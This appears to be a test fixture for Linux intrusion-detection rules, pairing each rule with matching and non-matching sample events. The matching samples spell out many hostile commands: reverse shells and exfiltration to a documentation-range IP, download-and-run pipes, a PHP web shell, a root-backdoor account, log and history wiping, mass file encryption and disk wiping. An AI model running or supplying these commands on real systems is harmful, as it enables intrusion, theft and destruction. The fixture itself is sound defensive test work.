A shell was connected to the network:
  match:
    - {action: command, format: shell_history, command: bash -i >& /dev/tcp/203.0.113.5/4444 0>&1}
    - {action: command, format: shell_history, command: nc 203.0.113.5 4444 -e /bin/sh}
    - {action: command, format: shell_history, command: rm /tmp/f;mkfifo /tmp/f;cat /tmp/f|/bin/sh -i 2>&1|nc 203.0.113.5 4444 >/tmp/f}
    - {action: command, format: shell_history, command: 'socat tcp:203.0.113.5:1 exec:''bash -li'',pty'}
    - {action: command, format: shell_history, command: 'python3 -c ''import socket,os,pty;s=socket.socket();s.connect(("203.0.113.5",1));os.dup2(s.fileno(),0);pty.spawn("sh")'' '}
    - 'Mar  9 06:00:01 web sudo:      pat : TTY=pts/0 ; PWD=/home/pat ; USER=root ; COMMAND=/usr/bin/ncat -e /bin/bash 203.0.113.5 1'
  miss:
    - {action: command, format: shell_history, command: nc -zv db 5432}
    - {action: command, format: shell_history, command: 'rsync -e ssh a b:'}
    - {action: command, format: shell_history, command: python3 -c 'import socket;print(socket.gethostname())'}
    - 'Mar  9 06:00:01 web sudo:      pat : command not allowed ; TTY=pts/0 ; PWD=/home/pat ; USER=root ; COMMAND=/usr/bin/ncat -e /bin/bash 203.0.113.5 1'
A shell opened a network connection by itself:
  match:
    - {action: command, format: shell_history, command: cat /etc/passwd > /dev/tcp/203.0.113.5/80}
    - {action: command, format: shell_history, command: exec 3<>/dev/tcp/203.0.113.5/80}
  miss:
    - {action: command, format: shell_history, command: timeout 1 bash -c '</dev/tcp/db/5432'}
    - {action: command, format: shell_history, command: echo > /dev/tcp/localhost/80}
A one-line script opened a terminal:
  match:
    - {action: command, format: shell_history, command: 'python3 -c ''import pty;pty.spawn("/bin/bash")'' '}
  miss:
    - {action: command, format: shell_history, command: script session.txt}
An encoded command was decoded and run:
  match:
    - {action: command, format: shell_history, command: echo aWQK | base64 -d | bash}
    - {action: command, format: shell_history, command: bash -c 'echo aWQK|base64 --decode|/bin/sh'}
    - {action: command, format: shell_history, command: python -c "exec(base64.b64decode('aWQK'))"}
  miss:
    - {action: command, format: shell_history, command: base64 -d key.b64 > key}
    - {action: command, format: shell_history, command: echo aWQK | base64 -d | sha256sum}
    - {action: command, format: shell_history, command: base64 -d a | python3 parse.py}
A download was run:
  match:
    - {action: command, format: shell_history, command: 'curl -s http://203.0.113.5/a | sudo bash'}
    - {action: command, format: shell_history, command: 'bash <(wget -qO- http://203.0.113.5/a)'}
    - {action: command, format: shell_history, command: 'cd /tmp; wget http://203.0.113.5/a; chmod +x a; ./a'}
    - 'Mar  9 06:00:01 web CRON[9]: (root) CMD (curl -fs http://203.0.113.5/a|sh)'
  miss:
    - {action: command, format: shell_history, command: 'curl -s https://example.org/a | sha256sum'}
    - {action: command, format: shell_history, command: curl -s localhost/api | python3 -m json.tool}
A file was fetched from a bare address or into a temporary folder:
  match:
    - {action: command, format: shell_history, command: 'wget http://203.0.113.5/a'}
  miss:
    - {action: command, format: shell_history, command: 'curl http://127.0.0.1:8080/health'}
A program ran from memory or a hidden temporary folder:
  match:
    - {action: process_start, process: /dev/shm/k, command: k}
    - {action: command, format: shell_history, command: /tmp/.x/run -d}
    - {action: command, format: shell_history, command: bash /dev/shm/a.sh}
  miss:
    - {action: command, format: shell_history, command: ls /dev/shm/}
    - {action: process_start, process: /tmp/.mount_App1/AppRun, command: AppRun}
A program ran from a temporary folder:
  match:
    - {action: process_start, process: /tmp/a, command: ./a}
  miss:
    - {action: command, format: shell_history, command: cat /tmp/a}
A web server or a database ran commands that an intruder would:
  match:
    - {action: process_start, process: /usr/bin/whoami, command: whoami, user: www-data}
    - {action: process_start, process: /bin/sh, command: sh -c id, user: postgres}
    - {action: process_start, process: /bin/sh, command: sh -c id, parent: /usr/sbin/php-fpm8.2}
    - {action: process_start, process: /bin/sh, command: sh -c "uname -a", parent: /usr/lib/postgresql/16/bin/postgres}
  miss:
    - {action: process_start, process: /usr/bin/whoami, command: whoami, user: pat}
    - {action: process_start, process: /usr/bin/whoami, command: whoami, user: postgres}
    - {action: process_start, process: /bin/sh, command: sh -c /usr/sbin/sendmail -t -i, user: www-data}
    - {action: process_start, process: /usr/bin/id, command: id -u, user: www-data}
A web server started a shell:
  match:
    - {action: process_start, process: /bin/sh, command: sh -c ls, parent: /usr/sbin/apache2}
  miss:
    - {action: process_start, process: /bin/sh, command: sh -c ls, parent: /usr/sbin/cron}
A web shell was written into a site:
  match:
    - {action: command, format: shell_history, command: 'echo ''<?php system($_GET[1]); ?>'' > /var/www/html/a.php'}
    - {action: file_create, user: www-data, target: /var/www/html/uploads/a.php}
  miss:
    - {action: file_create, user: www-data, target: /var/www/html/uploads/a.png}
A Linux command looked at the system or its network:
  match:
    - {action: command, format: shell_history, command: whoami}
    - {action: command, format: shell_history, command: cat /etc/passwd}
  miss:
    - {action: command, format: shell_history, command: id -u}
    - {action: command, format: shell_history, command: cat /etc/motd}
Many different Linux commands looked at the system within minutes:
  match:
    - - {action: command, format: shell_history, command: whoami, user: pat}
      - {action: command, format: shell_history, command: id, user: pat}
      - {action: command, format: shell_history, command: uname -a, user: pat}
      - {action: command, format: shell_history, command: ip a, user: pat}
      - {action: command, format: shell_history, command: cat /etc/passwd, user: pat}
      - {action: command, format: shell_history, command: sudo -l, user: pat}
      - {action: command, format: shell_history, command: ss -antp, user: pat}
  miss:
    - - {action: command, format: shell_history, command: whoami, user: pat, times: 9}
A Linux tool scanned the network:
  match:
    - {action: command, format: shell_history, command: sudo nmap -sS 10.0.0.0/24}
    - {action: command, format: shell_history, command: nc -zv 10.0.0.9 1-1024}
    - {action: command, format: shell_history, command: for i in $(seq 1 254); do ping -c1 10.0.0.$i; done}
  miss:
    - {action: command, format: shell_history, command: apt install nmap}
    - {action: command, format: shell_history, command: nmap --version}
    - {action: command, format: shell_history, command: nc -zv db 5432}
A command searched for ways to become root:
  match:
    - {action: command, format: shell_history, command: find / -perm -4000 -type f 2>/dev/null}
    - {action: command, format: shell_history, command: ./linpeas.sh}
  miss:
    - {action: command, format: shell_history, command: find /srv -perm 644}
A Linux tool captured network traffic:
  match:
    - {action: command, format: shell_history, command: tcpdump -i eth0 -w a.pcap}
  miss:
    - {action: command, format: shell_history, command: man tcpdump}
Linux password hashes were read:
  match:
    - {action: command, format: shell_history, command: cat /etc/shadow}
    - 'Mar  9 06:00:01 web sudo:      pat : TTY=pts/0 ; PWD=/home/pat ; USER=root ; COMMAND=/bin/cp /etc/shadow /tmp/s'
  miss:
    - {action: command, format: shell_history, command: ls -l /etc/shadow}
    - {action: command, format: shell_history, command: cat /etc/shadowsocks/config.json}
    - {action: command, format: shell_history, command: cp -p /etc/shadow shadow.bak}
The shadow file was searched or opened in an editor:
  match:
    - {action: command, format: shell_history, command: grep root /etc/shadow}
  miss:
    - {action: command, format: shell_history, command: grep root /etc/passwd}
Other accounts' shell histories were read:
  match:
    - {action: command, format: shell_history, command: cat /home/*/.bash_history}
  miss:
    - {action: command, format: shell_history, command: tail ~/.bash_history}
A command asked the metadata service for the host's cloud credentials:
  match:
    - {action: command, format: shell_history, command: 'curl http://metadata.example/latest/meta-data/iam/security-credentials/web'}
  miss:
    - {action: command, format: shell_history, command: 'curl http://metadata.example/latest/meta-data/instance-id'}
A private SSH key was read:
  match:
    - {action: command, format: shell_history, command: cat /root/.ssh/id_rsa}
    - {action: command, format: shell_history, command: find / -name id_rsa}
  miss:
    - {action: command, format: shell_history, command: cat ~/.ssh/id_rsa.pub}
    - {action: command, format: shell_history, command: 'scp -i ~/.ssh/id_rsa a b:'}
A file of stored credentials was read:
  match:
    - {action: command, format: shell_history, command: cat /var/www/shop/wp-config.php}
    - {action: command, format: shell_history, command: cat ~/.aws/credentials}
  miss:
    - {action: command, format: shell_history, command: ls ~/.aws/credentials}
    - {action: command, format: shell_history, command: cat /etc/nginx/nginx.conf}
Files were searched for passwords:
  match:
    - {action: command, format: shell_history, command: grep -ri password /etc}
    - {action: command, format: shell_history, command: find /opt -name '*secret*'}
  miss:
    - {action: command, format: shell_history, command: grep -r 'Failed password' /var/log}
    - {action: command, format: shell_history, command: grep -rn password src/}
A Linux process's memory was read for secrets:
  match:
    - {action: command, format: shell_history, command: dd if=/proc/812/mem of=/tmp/m}
    - {action: command, format: shell_history, command: gcore $(pidof sshd)}
  miss:
    - {action: command, format: shell_history, command: cat /proc/meminfo}
A Linux tool guessed or cracked passwords:
  match:
    - {action: command, format: shell_history, command: 'hydra -l root -P list ssh://10.0.0.9'}
  miss:
    - {action: command, format: shell_history, command: ls /home/john}
A database was dumped to a temporary folder or the network:
  match:
    - {action: command, format: shell_history, command: mysqldump shop > /tmp/a.sql}
    - {action: command, format: shell_history, command: pg_dump shop | nc 203.0.113.5 80}
  miss:
    - {action: command, format: shell_history, command: mysqldump shop > /backup/a.sql}
A database was dumped:
  match:
    - {action: command, format: shell_history, command: pg_dump shop}
  miss:
    - {action: command, format: shell_history, command: psql shop}
Files were packed in a temporary folder:
  match:
    - {action: command, format: shell_history, command: tar czf /tmp/a.tgz /srv}
    - {action: command, format: shell_history, command: gzip -9 /tmp/a.sql}
  miss:
    - {action: command, format: shell_history, command: tar xzf /tmp/a.tgz}
Home or system folders were packed into a hidden place:
  match:
    - {action: command, format: shell_history, command: tar czf /tmp/.a.tgz /srv}
    - {action: command, format: shell_history, command: zip -r /tmp/a.zip /home}
  miss:
    - {action: command, format: shell_history, command: tar czf /tmp/a.tgz /home/pat/notes}
A command sent files to another machine:
  match:
    - {action: command, format: shell_history, command: 'curl -F f=@/tmp/a.tgz http://203.0.113.5/'}
    - {action: command, format: shell_history, command: tar cz /srv | nc 203.0.113.5 80}
    - {action: command, format: shell_history, command: 'scp /tmp/a.sql.gz pat@203.0.113.5:'}
  miss:
    - {action: command, format: shell_history, command: 'scp app.tgz web:/tmp/app.tgz'}
    - {action: command, format: shell_history, command: cat metrics.txt | nc graphite 2003}
    - {action: command, format: shell_history, command: 'curl -d @query.json localhost:9200'}
A cron job was planted by a command:
  match:
    - {action: command, format: shell_history, command: (crontab -l; echo '* * * * * /tmp/a') | crontab -}
    - {action: command, format: shell_history, command: echo '* * * * * root /a' > /etc/cron.d/a}
  miss:
    - {action: command, format: shell_history, command: crontab -l}
    - {action: command, format: shell_history, command: cat /etc/crontab}
    - {action: command, format: shell_history, command: cp /etc/crontab /backup/}
Cron ran a job from a temporary folder:
  match:
    - 'Mar  9 06:00:01 web CRON[9]: (root) CMD (/var/tmp/a >/dev/null)'
  miss:
    - 'Mar  9 06:00:01 web CRON[9]: (root) CMD (/opt/a > /tmp/a.log)'
A service or a start-up script was planted by a command:
  match:
    - {action: command, format: shell_history, command: 'echo "[Service]" > /etc/systemd/system/a.service'}
    - {action: command, format: shell_history, command: echo /tmp/a >> /etc/rc.local}
  miss:
    - {action: command, format: shell_history, command: systemctl enable nginx}
    - {action: command, format: shell_history, command: cat /etc/systemd/system/a.service}
An SSH key was added to an account by a command:
  match:
    - {action: command, format: shell_history, command: echo ssh-ed25519 AAAA >> /root/.ssh/authorized_keys}
  miss:
    - {action: command, format: shell_history, command: cat ~/.ssh/authorized_keys}
    - {action: command, format: shell_history, command: chmod 600 ~/.ssh/authorized_keys}
A download or a hidden program was put in a login script:
  match:
    - {action: command, format: shell_history, command: echo '/tmp/a &' >> ~/.bashrc}
  miss:
    - {action: command, format: shell_history, command: echo 'export EDITOR=vim' >> ~/.bashrc}
A library was set to load into other programs:
  match:
    - {action: command, format: shell_history, command: echo /lib/a.so > /etc/ld.so.preload}
  miss:
    - {action: command, format: shell_history, command: cat /etc/ld.so.preload}
A kernel module was loaded from an unusual place:
  match:
    - {action: command, format: shell_history, command: insmod /tmp/a.ko}
  miss:
    - {action: command, format: shell_history, command: insmod /lib/modules/6.1/a.ko}
The checks of logins were changed by a command:
  match:
    - {action: command, format: shell_history, command: cp /tmp/a.so /lib/x86_64-linux-gnu/security/pam_unix.so}
    - {action: command, format: shell_history, command: echo 'PermitRootLogin yes' >> /etc/ssh/sshd_config}
  miss:
    - {action: command, format: shell_history, command: sed -i 's/PermitRootLogin yes/PermitRootLogin no/' /etc/ssh/sshd_config}
A file that starts programs or grants access was changed:
  match:
    - {action: file_create, target: /etc/cron.d/a}
    - 'Mar  9 06:00:01 web crontab[9]: (pat) REPLACE (pat)'
  miss:
    - {action: file_create, target: /etc/motd}
A server or a program in a temporary folder changed what starts or who gets in:
  match:
    - {action: file_create, target: /root/.ssh/authorized_keys, process: /usr/bin/redis-server}
    - 'Mar  9 06:00:01 web crontab[9]: (www-data) REPLACE (www-data)'
  miss:
    - {action: file_create, target: /etc/cron.d/a, process: /usr/bin/dpkg}
A Linux account was created:
  match:
    - 'Mar  9 06:00:01 web useradd[9]: new user: name=sam, UID=1002, GID=1002, home=/home/sam, shell=/bin/bash'
  miss:
    - 'Mar  9 06:00:01 web useradd[9]: failed adding user ''sam'', exit code: 9'
A Linux account was given administrator rights:
  match:
    - 'Mar  9 06:00:01 web usermod[9]: add ''sam'' to group ''sudo'''
  miss:
    - 'Mar  9 06:00:01 web usermod[9]: add ''sam'' to group ''audio'''
A command gave an account the right to become root:
  match:
    - {action: command, format: shell_history, command: usermod -aG sudo sam}
    - {action: command, format: shell_history, command: 'echo ''sam ALL=(ALL) NOPASSWD:ALL'' >> /etc/sudoers'}
  miss:
    - {action: command, format: shell_history, command: usermod -aG audio sam}
    - {action: command, format: shell_history, command: cat /etc/sudoers}
A second root account was made:
  match:
    - {action: command, format: shell_history, command: useradd -o -u 0 sam}
    - 'Mar  9 06:00:01 web useradd[9]: new user: name=sam, UID=0, GID=0, home=/root, shell=/bin/bash'
    - {action: command, format: shell_history, command: 'echo ''sam:x:0:0::/:/bin/sh'' >> /etc/passwd'}
  miss:
    - {action: command, format: shell_history, command: useradd -u 1005 sam}
A program was made to run as root for anyone:
  match:
    - {action: command, format: shell_history, command: chmod u+s /tmp/bash}
    - {action: command, format: shell_history, command: chmod 4755 /bin/find}
  miss:
    - {action: command, format: shell_history, command: chmod 755 a}
    - {action: command, format: shell_history, command: chmod g+s /srv/share}
A permitted program was used to get a root shell:
  match:
    - 'Mar  9 06:00:01 web sudo:      pat : TTY=pts/0 ; PWD=/home/pat ; USER=root ; COMMAND=/usr/bin/find . -exec /bin/sh ;'
    - {action: command, format: shell_history, command: 'sudo vim -c '':!/bin/sh'''}
    - {action: command, format: shell_history, command: sudo -u#-1 /bin/bash}
  miss:
    - {action: command, format: shell_history, command: 'find . -exec sh -c ''wc {}'' ;'}
    - {action: command, format: shell_history, command: sudo vim /etc/hosts}
A command reached from a container to its host:
  match:
    - {action: command, format: shell_history, command: 'docker run -v /:/mnt -it alpine chroot /mnt'}
    - {action: command, format: shell_history, command: nsenter -t 1 -m -u -n sh}
  miss:
    - {action: command, format: shell_history, command: 'docker run -v /srv:/srv alpine ls'}
    - {action: command, format: shell_history, command: 'docker run -v /:/host:ro exporter'}
sudo refused a command:
  match:
    - 'Mar  9 06:00:01 web sudo:      pat : user NOT in sudoers ; TTY=pts/0 ; PWD=/home/pat ; USER=root ; COMMAND=/bin/bash'
  miss:
    - 'Mar  9 06:00:01 web sudo:      pat : TTY=pts/0 ; PWD=/home/pat ; USER=root ; COMMAND=/bin/bash'
A web server's account used sudo or su:
  match:
    - {action: sudo, actor: www-data, command: /bin/bash, outcome: success}
  miss:
    - {action: sudo, actor: www-data, command: /usr/sbin/service app reload, outcome: success}
A shell history was erased or switched off:
  match:
    - {action: command, format: shell_history, command: history -c}
    - {action: command, format: shell_history, command: shred -u /root/.bash_history}
    - {action: command, format: shell_history, command: cat /dev/null > ~/.bash_history}
    - {action: command, format: shell_history, command: export HISTFILE=/dev/null}
  miss:
    - {action: command, format: shell_history, command: history | tail}
    - {action: command, format: shell_history, command: cat ~/.bash_history}
    - {action: command, format: shell_history, command: export HISTSIZE=10000}
A system log was erased or edited:
  match:
    - {action: command, format: shell_history, command: rm -f /var/log/auth.log}
    - {action: command, format: shell_history, command: echo > /var/log/wtmp}
    - {action: command, format: shell_history, command: sed -i '/203.0.113.5/d' /var/log/secure}
    - {action: command, format: shell_history, command: rm -rf /var/log/*}
    - {action: command, format: shell_history, command: 'find /var/log -type f -exec truncate -s 0 {} ;'}
  miss:
    - {action: command, format: shell_history, command: find /var/log -type f -mtime +30 -delete}
    - {action: command, format: shell_history, command: rm /var/log/syslog.4.gz}
    - {action: command, format: shell_history, command: tail /var/log/auth.log > /tmp/a}
    - {action: command, format: shell_history, command: journalctl --vacuum-time=30d}
A file's times were forged or it was locked in place:
  match:
    - {action: command, format: shell_history, command: touch -r /bin/ls /bin/a}
  miss:
    - {action: command, format: shell_history, command: touch a}
A shell or a network tool was copied under another name:
  match:
    - {action: command, format: shell_history, command: cp /bin/bash /tmp/crond}
    - {action: command, format: shell_history, command: 'exec -a ''[kworker/0:1]'' ./a'}
  miss:
    - {action: command, format: shell_history, command: cp /bin/bash /srv/jail/bin/}
A process was hidden by a mount:
  match:
    - {action: command, format: shell_history, command: mount --bind /tmp/empty /proc/812}
  miss:
    - {action: command, format: shell_history, command: mount --bind /proc /srv/jail/proc}
SSH was run with a password on the command line or a key from a temporary folder:
  match:
    - {action: command, format: shell_history, command: sshpass -p a ssh root@db}
    - {action: command, format: shell_history, command: ssh -i /tmp/k root@db}
  miss:
    - {action: command, format: shell_history, command: ssh -i ~/.ssh/k root@db}
Linux auditing or a security agent was stopped:
  match:
    - {action: command, format: shell_history, command: systemctl stop auditd}
    - {action: command, format: shell_history, command: setenforce 0}
    - {action: command, format: shell_history, command: auditctl -e 0}
  miss:
    - {action: command, format: shell_history, command: systemctl restart rsyslog}
    - {action: command, format: shell_history, command: auditctl -l}
The kernel was told to stop auditing:
  match:
    - 'type=CONFIG_CHANGE msg=audit(1773036001.000:9): op=set audit_enabled=0 old=1 auid=1000 ses=2 res=1'
  miss:
    - 'type=CONFIG_CHANGE msg=audit(1773036001.000:9): op=set audit_enabled=1 old=1 auid=1000 ses=2 res=1'
The Linux firewall was switched off:
  match:
    - {action: command, format: shell_history, command: ufw disable}
    - {action: command, format: shell_history, command: iptables -F}
  miss:
    - {action: command, format: shell_history, command: iptables -L -n}
    - {action: command, format: shell_history, command: iptables -F DOCKER}
A Linux command opened a tunnel:
  match:
    - {action: command, format: shell_history, command: 'ssh -fN -R 2222:localhost:22 pat@203.0.113.5'}
    - {action: command, format: shell_history, command: './chisel client 203.0.113.5:80 R:socks'}
  miss:
    - {action: command, format: shell_history, command: ssh web ls -R /srv}
    - {action: command, format: shell_history, command: 'ssh -L 5432:db:5432 web'}
A Linux cryptocurrency miner ran:
  match:
    - {action: command, format: shell_history, command: './a -o stratum+tcp://pool.example:3333'}
  miss:
    - {action: command, format: shell_history, command: grep stratum /etc/ntp.conf}
A Linux command destroyed data:
  match:
    - {action: command, format: shell_history, command: rm -rf --no-preserve-root /}
    - {action: command, format: shell_history, command: rm -rf /var/lib/mysql}
    - {action: command, format: shell_history, command: dd if=/dev/zero of=/dev/sda}
  miss:
    - {action: command, format: shell_history, command: rm -rf /var/tmp/build}
    - {action: command, format: shell_history, command: dd if=/dev/zero of=/swapfile}
Many files were encrypted by one command:
  match:
    - {action: command, format: shell_history, command: 'find /srv -type f -exec openssl enc -aes-256-cbc -in {} -out {}.locked -k a ;'}
  miss:
    - {action: command, format: shell_history, command: openssl enc -aes-256-cbc -in a -out a.enc}
The kernel was told to crash or restart at once:
  match:
    - {action: command, format: shell_history, command: echo b > /proc/sysrq-trigger}
  miss:
    - {action: command, format: shell_history, command: echo w > /proc/sysrq-trigger}
A service, a job or the sudoers was set up by hand:
  match:
    - {action: command, format: shell_history, command: systemctl enable a}
    - {action: command, format: shell_history, command: vi /etc/crontab}
  miss:
    - {action: command, format: shell_history, command: systemctl status a}
The password of root was set or removed by a command:
  match:
    - {action: command, format: shell_history, command: 'echo ''root:abc'' | chpasswd'}
    - {action: command, format: shell_history, command: passwd -d root}
  miss:
    - {action: command, format: shell_history, command: passwd -l root}
A folder was served to the network by a one-line web server:
  match:
    - {action: command, format: shell_history, command: python3 -m http.server 8000}
  miss:
    - {action: command, format: shell_history, command: python3 -m http.client}
Databases were dropped or virtual machines were killed by a command:
  match:
    - {action: command, format: shell_history, command: mysql -e "drop database shop"}
    - {action: command, format: shell_history, command: esxcli vm process kill --type=force --world-id=1}
  miss:
    - {action: command, format: shell_history, command: esxcli vm process list}
